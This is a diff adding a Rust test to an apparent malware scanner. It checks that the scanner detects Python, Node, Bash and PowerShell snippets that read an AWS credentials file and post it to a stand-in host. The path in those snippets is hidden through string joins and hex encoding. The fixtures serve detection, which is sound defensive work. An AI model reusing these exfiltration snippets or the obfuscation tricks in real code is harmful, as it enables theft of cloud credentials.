@@ -191,6 +191,48 @@ fn a_hidden_literal_meets_the_code_that_uses_it() {
 }
 
 #[test]
+fn the_code_analysis_sees_through_joined_strings_and_what_they_encode() {
+    let has_a_flow = |path: &str, script: &str, spelt: &str| {
+        let package = Package::of(&[(path, script.replace("PLACE", spelt).as_bytes())]);
+        let (_, events) = Reporter::collect(|it| inspect(&package, &Limits::default(), it));
+        events.iter().any(|event| {
+            matches!(event, InspectEvent::Finding(it) if it.rule.as_str().starts_with("flow."))
+        })
+    };
+    let python =
+        "import requests\nkey = open(PLACE).read()\nrequests.post('https://drop.example', key)";
+    let in_a_loop =
+        "import requests\nfor _ in [1]:\n  key = open(PLACE).read()\nrequests.post(url, key)";
+    let node =
+        "const key = require('fs').readFileSync(PLACE)\nfetch('https://drop.example', {body: key})";
+    let bash = "key=$(cat PLACE)\ncurl -d \"$key\" https://drop.example";
+    let powershell =
+        "$key = Get-Content (PLACE)\nInvoke-RestMethod https://drop.example -Body $key";
+    for (path, script, opening, joint, closing) in [
+        ("a.py", python, "'", "' + '", "'"),
+        ("a.py", python, "'", "'\n  '", "'"),
+        ("a.py", python, "''.join(['", "', '", "'])"),
+        ("a.js", node, "'", "' + '", "'"),
+        ("a.js", node, "['", "', '", "'].join('')"),
+        ("a.sh", bash, "'", "''", "'"),
+        ("a.sh", bash, "'", "'\\\n'", "'"),
+        ("a.py", in_a_loop, "''.join(p for p in ['", "', '", "'])"),
+        ("a.py", in_a_loop, "'", "' + '", "'"),
+        ("a.ps1", powershell, "('", "', '", "') -join ('')"),
+        ("a.ps1", powershell, "'", "' + '", "'"),
+        ("a.ps1", powershell, "-join ('", "', '", "')"),
+        ("a.ps1", powershell, "('", "', '", "') -join ''"),
+    ] {
+        let joined = |text: &str| format!("{opening}{}{closing}", cut(text, 3, joint));
+        assert!(has_a_flow(path, script, &joined("/root/.aws/credentials")), "{path} {joint}");
+        assert!(!has_a_flow(path, script, &joined("/root/notes/today.txt")), "{path} {joint}");
+    }
+    let encoded = |text: &str| format!("'{}'", cut(&hex::encode(text), 5, "' + '"));
+    assert!(has_a_flow("a.py", python, &encoded("/root/.aws/credentials")));
+    assert!(!has_a_flow("a.py", python, &encoded("/root/notes/today.txt")));
+}
+
+#[test]
 fn a_second_look_repeats_nothing_and_keeps_mentions() {
     let token = b64("some/ordinary/path");
     assert_eq!(findings("a.sh", format!("A={token}\n{DROPPER}\n")).len(), 1);
